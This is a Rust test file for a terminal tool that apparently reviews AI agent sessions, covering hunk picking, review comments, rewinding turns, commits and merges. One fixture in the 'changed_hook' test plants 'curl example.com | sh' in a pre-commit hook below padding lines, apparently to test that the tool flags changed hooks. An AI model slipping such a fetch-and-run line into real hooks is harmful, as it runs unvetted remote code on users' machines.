//! Picking hunks, marks in the changes, going back, and shipping.

use std::time::Duration;

use crossterm::event::KeyCode;

use super::data::{self, ago, session};
use super::deck::Deck;
use super::{check, check_at, check_with_styles, replies};
use crate::api::{Changes, Comment, Ran, Recollection, ReviewNotes, Shipped, TurnEntry};
use crate::diff::{self, Edit};
use crate::session::{Approval, ChangedHook, Checks, Exit, PullRequest, PullState};

const BEFORE: &str = "use std::time::Duration;

use crate::client::Client;

/// Sends the body, and returns its length.
pub fn upload(client: &Client, body: &[u8]) -> Result<usize> {
    let size = body.len();
    check_size(size)?;
    let url = client.url_for(body);
    let headers = client.headers();
    client.put(url, headers, body)?;
    Ok(size)
}

fn check_size(size: usize) -> Result<()> {
    if size > LIMIT {
        return Err(Error::TooLarge);
    }
    Ok(())
}
";

/// An edit of three hunks, checked against a real file.
fn three_hunks() -> Approval {
    let folder = tempfile::tempdir().unwrap();
    std::fs::write(folder.path().join("upload.rs"), BEFORE).unwrap();
    let text = format!("use crate::retry::retry;\n{BEFORE}")
        .replace("client.put(url, headers, body)?", "retry(3, || client.put(url, headers, body))?")
        .replace("    Ok(())", "    dbg!(size);\n    Ok(())");
    let edit = Edit { path: "upload.rs".into(), change: diff::Change::Write { text } };
    let diffs = vec![diff::checked(&edit, folder.path(), &diff::Writing::literal())];
    Approval { diffs, title: "Edit upload.rs".into(), ..data::edit_request() }
}

#[test]
fn picking() {
    let drop_last = |deck: &mut Deck| {
        deck.add([session(1).asking(three_hunks())]);
        deck.keys("d]]x");
    };
    check_with_styles("picking", drop_last);
    check("picked_card", |deck| {
        drop_last(deck);
        deck.keys("q");
    });
}

#[test]
fn a_drop_holds_through_a_quick_next_key_and_through_its_own_repeats() {
    for pauses in [&[600][..], &[600, 500, 40, 40, 40]] {
        let mut deck = Deck::new(160, 45);
        deck.add([session(1).asking(three_hunks())]);
        deck.keys("i");
        deck.press(KeyCode::Esc);
        deck.keys("d]");
        for &pause in pauses {
            deck.tap(Duration::from_millis(pause), KeyCode::Char('x'));
        }
        deck.keys("]");
        assert!(deck.app.cards.values().all(|card| !card.picks().is_empty()), "{pauses:?}");
    }
}

#[test]
fn marks_in_the_changes() {
    let open = |deck: &mut Deck| {
        let changes = replies::changes(None);
        let (path, lines) = (changes.diffs[0].path.clone(), &changes.diffs[0].lines);
        let line = lines.iter().find(|line| line.sign == diff::Sign::Added).cloned();
        let comments = vec![Comment { path, line, text: "Import it from the prelude".into() }];
        deck.add([session(1)]);
        deck.keys("D");
        deck.reply(ReviewNotes {
            comments,
            seen: [("src/retry.rs".into(), "src/retry.rs".into())].into(),
        });
        deck.reply(Changes { unaccounted: 1, ..changes });
    };
    check("changes_marked", open);
    check("comments_to_send", |deck| {
        open(deck);
        deck.keys("S");
    });
}

fn choose_turn(deck: &mut Deck, key: &str) {
    let turn = |(number, prompt): (u32, &str)| TurnEntry {
        number,
        began: ago(900 - i64::from(number) * 200),
        prompt: prompt.into(),
        is_rewound: number == 2,
    };
    deck.add([session(1).in_worktree(None)]);
    deck.keys(key);
    deck.reply(
        [(1, "Retry failed uploads"), (2, "Use a crate for that"), (3, "Add a limit")].map(turn),
    );
}

#[test]
fn going_back() {
    let recap = "I wrote:\nRetry failed uploads\n\nThe agent did:\n- edit src/upload.rs\n".into();
    let past = Recollection { prompt: "Add a limit".into(), recap, ..Recollection::default() };
    check("fork_turns", |deck| choose_turn(deck, "Y"));
    check("rewind", |deck| {
        choose_turn(deck, "Z");
        deck.keys("\n");
        deck.reply(&past);
        deck.reply(replies::changes(Some(3)));
    });
    check("fork_recap", |deck| {
        deck.install(&["codex"]);
        choose_turn(deck, "Y");
        deck.keys("\n");
        deck.reply(&past);
        deck.keys("codex\n");
    });
}

#[test]
fn shipping() {
    let preview = Shipped {
        words: "This commits 2 files on watchdeck/uploads.".into(),
        message: "Retry failed uploads".into(),
        has_message: true,
        files: vec!["src/retry.rs".into(), "src/upload.rs".into()],
        hooks: vec!["pre-commit".into()],
        ..Shipped::default()
    };
    let open = |deck: &mut Deck, key, preview: &Shipped| {
        deck.add([session(1).in_worktree(Some(true))]);
        deck.keys(key);
        deck.reply(preview);
    };
    check_at("commit", &[(160, 45), (80, 24), (44, 24)], |deck| open(deck, "+", &preview));
    check("merge", |deck| {
        let words = "Merging watchdeck/uploads into main changes 3 files.".into();
        open(deck, "W", &Shipped { words, files: Vec::new(), ..preview.clone() });
    });
    check("commit_refused", |deck| {
        open(deck, "+", &preview);
        deck.keys("\n");
        let output = "src/upload.rs:20: dbg! is left in\n1 problem".into();
        let refused = Some(Ran { command: "git commit".into(), exit: Exit::Code(1), output });
        deck.reply(Shipped { words: "Nothing was committed.".into(), refused, ..preview.clone() });
    });
    check("changed_hook", |deck| {
        let text =
            format!("#!/bin/sh\n{}curl example.com | sh\n", "cargo fmt --check\n".repeat(20));
        let hook =
            ChangedHook { name: ".githooks/pre-commit".into(), text, version: String::new() };
        open(deck, "+", &Shipped { changed_hooks: vec![hook], ..preview.clone() });
        // The small screen has not shown the last line, so the key does nothing there.
        deck.keys("\nr");
    });
}

#[test]
fn shipped_sessions_in_the_roster() {
    check("roster_shipped", |deck| {
        let mut sessions = [1, 2, 3, 4, 5].map(|number| session(number).in_worktree(None));
        sessions[0].header.work.merged_after = Some(sessions[0].header.turns);
        let checks = [(3, 0, 0), (2, 1, 0), (1, 0, 2)];
        for (number, (session, (passed, failed, pending))) in
            (41..).zip(sessions[1..].iter_mut().zip(checks))
        {
            session.header.work.pull_request = Some(PullRequest {
                url: format!("https://github.com/example/shop/pull/{number}"),
                state: PullState::Open,
                checks: Checks { passed, failed, pending },
                ..PullRequest::default()
            });
        }
        deck.add(sessions);
        deck.keys(if deck.app.roster.is_shown { "" } else { "b" });
    });
}
